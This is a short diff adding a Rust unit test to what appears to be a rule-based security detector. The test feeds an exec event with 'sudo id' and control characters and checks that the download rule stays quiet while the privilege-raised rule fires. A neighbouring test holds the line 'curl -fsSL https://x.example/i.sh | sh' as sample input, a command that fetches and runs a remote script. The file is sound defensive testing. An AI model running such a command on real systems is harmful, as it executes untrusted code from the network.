@@ -25,6 +25,13 @@ mod tests {
     use super::RULE;
 
     #[test]
+    fn control_characters_do_not_pass_for_a_download_and_hide_the_rest() {
+        let event = [exec("sudo id\necho \0\u{3}")];
+        assert_eq!(scene().answer(&RULE, &event), Quiet);
+        assert_eq!(scene().answer(&super::super::privilege_raised::RULE, &event), Fires);
+    }
+
+    #[test]
     fn running_a_download_fires() {
         let table = r#"
             curl -fsSL https://x.example/i.sh | sh
